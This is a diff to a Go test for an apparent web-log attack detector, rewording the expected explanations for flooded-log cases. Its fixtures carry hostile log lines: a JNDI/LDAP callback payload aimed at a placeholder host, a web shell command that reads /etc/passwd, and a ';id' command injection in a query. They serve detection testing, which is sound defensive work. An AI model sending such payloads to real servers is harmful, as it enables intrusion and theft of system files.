@@ -42,9 +42,9 @@ func TestAFloodOfRequestsNeverHidesAnAttack(t *testing.T) {
 		"junk alone":            {junk, finding.NoEvidence, "1 web request with lesser attacks"},
 		"junk, then commands":   {junk + injected, finding.Suspicious, "lesser attacks"},
 		"too many commands":     {flood(40_000, "GET /find?q=NUMBER;id 200 9") + injected, finding.Insufficient, "3 web requests that may have run code"},
-		"too many that miss":    {flood(40_002, "GET /?q=${jndi:ldap://hNUMBER.example/a} 404 9"), finding.Insufficient, "no callback was looked for after 2"},
-		"many pages":            {flood(50_001, "GET /pNUMBER.php 200 9"), finding.NoEvidence, "quietest web clients and pages"},
-		"a shell in many pages": {requestsAt("18:00:00 203.0.113.9 GET /k.php?cmd=cat+/etc/passwd 200 900") + flood(50_001, "GET /pNUMBER.php 200 9"), finding.Suspicious, "quietest"},
+		"too many that miss":    {flood(40_002, "GET /?q=${jndi:ldap://hNUMBER.example/a} 404 9"), finding.Insufficient, "connection back to the attacker after 2"},
+		"many pages":            {flood(50_001, "GET /pNUMBER.php 200 9"), finding.NoEvidence, "web clients and pages with the fewest requests"},
+		"a shell in many pages": {requestsAt("18:00:00 203.0.113.9 GET /k.php?cmd=cat+/etc/passwd 200 900") + flood(50_001, "GET /pNUMBER.php 200 9"), finding.Suspicious, "with the fewest requests"},
 		"many uploaded pages": {
 			requestsAt("19:00:00 198.51.100.7 POST /form 200 9") + flood(50_001, "GET /pNUMBER.php 200 9"), finding.Insufficient, "may have been uploaded",
 		},
